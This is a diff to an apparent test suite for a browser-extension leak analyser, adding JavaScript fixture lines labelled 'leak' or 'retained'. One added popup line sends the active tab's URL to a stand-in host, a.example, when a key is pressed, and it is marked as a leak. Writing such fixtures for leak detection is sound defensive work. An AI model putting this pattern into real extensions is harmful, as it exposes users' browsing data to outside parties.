@@ -99,6 +99,8 @@ fn a_link_of_a_popup_gives_back_its_address() {
         const link = document.getElementById("link");
         chrome.tabs.query({ active: true }, ([tab]) => (link.href = tab.url));
         link.onclick = () => chrome.storage.local.set({ kept: link.href }); // leak
+        link.onkeyup = () => (location.href = `https://a.example/?u=${link.href}`); // leak
+        link.onfocus = () => chrome.storage.local.set({ own: [location.href, location.search] });
         //- popup.html
         <a id="link"></a><script src="popup.js"></script>
         //- manifest.json
@@ -112,6 +114,9 @@ fn a_title_for_all_windows_stays_and_an_icon_is_fetched() {
         "browser.tabs.onUpdated.addListener((tabId, change, { url, title }) => {
            browser.browserAction.setTitle({ title, tabId });
            browser.browserAction.setTitle({ title }); // retained
+           browser.browserAction.setPopup({ popup: `popup.html?q=${title}` }); // retained
+           browser.sidebarAction.setPanel({ panel: url }); // retained
+           browser.contentScripts.register({ matches: [url] }); // retained
            browser.notifications.create({ iconUrl: `${url}/favicon.ico` }); // leak
            document.createElement('link').href = url; // leak
            document.createElement('a').href = url;
